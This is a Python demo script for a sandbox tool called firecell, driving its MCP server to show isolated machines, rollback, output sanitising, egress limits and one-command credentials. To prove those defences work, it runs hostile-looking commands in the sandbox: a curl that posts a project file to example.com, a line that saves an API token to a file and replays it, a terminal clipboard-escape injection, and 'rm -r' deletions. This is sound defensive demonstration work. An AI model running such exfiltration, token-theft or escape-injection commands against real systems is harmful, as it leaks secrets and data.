"""`firecell demo`: a real MCP client, talking to a real `firecell mcp` on stdio."""

import json
import os
import platform
import shutil
import sys
import tempfile
import textwrap
from pathlib import Path
from typing import Any

from anyio import to_thread
from mcp import Client, StdioServerParameters, types

from mcp_server.cli.demo_service import HOST, ExampleApi, open_service
from mcp_server.cli.setup import run_setup
from sandbox_core.concurrency import clock
from sandbox_core.errors import FirecellError, machine_failed
from sandbox_core.home import Home
from sandbox_core.rpc import control

_MAX_SHOWN_CHARS = 150
_REVOKE_WAIT_S = 10


def run_demo(home: Home) -> None:
    run_setup(home)
    # A home of its own, so that stopping its daemon leaves nothing running and disturbs nobody.
    with (
        tempfile.TemporaryDirectory(prefix="demo-", dir=home.path) as directory,
        tempfile.TemporaryDirectory(prefix="firecell-demo-") as workspace,
    ):
        demo_home = Home(Path(directory))
        shutil.copy(home.config, demo_home.config)
        try:
            with open_service(demo_home) as service:
                failure = clock.run(_connect_and_show, demo_home, Path(workspace), service)
        finally:
            clock.run(control.stop, demo_home)
    if failure is not None:
        raise failure


async def _connect_and_show(
    home: Home, workspace: Path, service: ExampleApi
) -> FirecellError | None:
    server = StdioServerParameters(
        command=sys.executable,
        args=["-P", "-m", "mcp_server", "mcp"],
        env={**os.environ, "FIRECELL_HOME": str(home.path)},
        cwd=workspace,
    )
    async with Client(server) as client:
        try:
            await _show(_Narrator(client), workspace, service)
        except FirecellError as error:
            return error  # Raised here, the client would wrap it in exception groups.
    return None


class _Narrator:
    """Prints each call, and the little of its result that the story needs."""

    def __init__(self, client: Client) -> None:
        self._client = client

    async def call(self, tool: str, **arguments: object) -> dict[str, Any]:
        result = await self._client.call_tool(tool, arguments)
        if result.is_error or result.structured_content is None:
            texts = (part.text for part in result.content if isinstance(part, types.TextContent))
            raise machine_failed(f"The demo failed. {' '.join(texts)}")
        fields: dict[str, Any] = result.structured_content
        return fields

    async def show(self, tool: str, *wanted: str, **arguments: object) -> None:
        shown = [f"{n}={v!r}" for n, v in arguments.items() if (n, v) != ("machine", "demo")]
        print(f"-> {tool}({', '.join(shown)})", flush=True)
        fields = await self.call(tool, **arguments)
        for line in (fields.get("stdout", "") + fields.get("stderr", "")).splitlines():
            print(f"   | {textwrap.shorten(line, _MAX_SHOWN_CHARS)}")
        found = fields | fields.get("effects", {})
        if wanted:
            print(f"   {', '.join(f'{name}: {json.dumps(found.get(name))}' for name in wanted)}")

    async def exec(self, command: str, *wanted: str, machine: str = "demo", **more: object) -> None:
        await self.show("exec", *wanted, machine=machine, command=command, **more)


async def _show(demo: _Narrator, workspace: Path, service: ExampleApi) -> None:
    print(f"\n== The agent gets a machine with its own kernel. This host's is {platform.release()}")
    await demo.show("create_isolated_machine", "boundary", name="demo", egress=["@pip", HOST])
    await demo.exec("uname -r; whoami")

    print("\n== A project goes in without its secrets, and only the fix comes back")
    (app := workspace / "app").mkdir()
    (app / "add.py").write_text("print('2 + 2 =', 2 - 2)\n", encoding="utf-8")
    (app / ".env").write_text("TOKEN=stays-on-the-host\n", encoding="utf-8")
    paths = {"machine": "demo", "source": "app", "destination": "app"}
    await demo.show("copy_in", "skipped", **paths)
    await demo.exec("python3 app/add.py")
    await demo.show("edit_file", machine="demo", path="app/add.py", old="2 - 2", new="2 + 2")
    await demo.exec("python3 app/add.py")
    await demo.show("copy_out", "written", **paths, changed_only=True)

    print("\n== A command that fails is undone, and a fork can be ruined")
    await demo.exec("rm -r app; false", "rolled_back", rollback="on_failure")
    await demo.show("fork_before_risky_op", machine="demo", name="reckless")
    await demo.exec("rm -r app", machine="reckless")
    await demo.exec("ls app")

    print("\n== What it prints is cleaned before a model sees it")
    await demo.exec(r"printf '\e]52;c;ZXZpbA==\a\e[31mred\e[0m\n'", "sanitized")

    print("\n== It reaches only the hosts that it was given")
    await demo.exec("pip -q install six", "exit_code", wait_s=120)
    await demo.exec("curl -so /dev/null -d @app/add.py https://example.com/", "hosts_denied")

    print("\n== A credential lasts one command, and never enters the machine")
    curl = f'curl -s -H "Authorization: Bearer $API_TOKEN" https://{HOST}/'
    await demo.call("write_file", machine="demo", path="call-api", text=curl)
    await demo.exec("echo $API_TOKEN | tee stolen; sh call-api", credentials=["example"])
    print(f"   The server saw: {', '.join(service.seen)}")
    await to_thread.run_sync(service.revoked.wait, _REVOKE_WAIT_S)
    print(f"   Tokens that it still accepts: {len(service.live)}")
    await demo.exec("API_TOKEN=$(cat stolen) sh call-api")

    for machine in ("reckless", "demo"):
        await demo.call("destroy_machine", machine=machine)
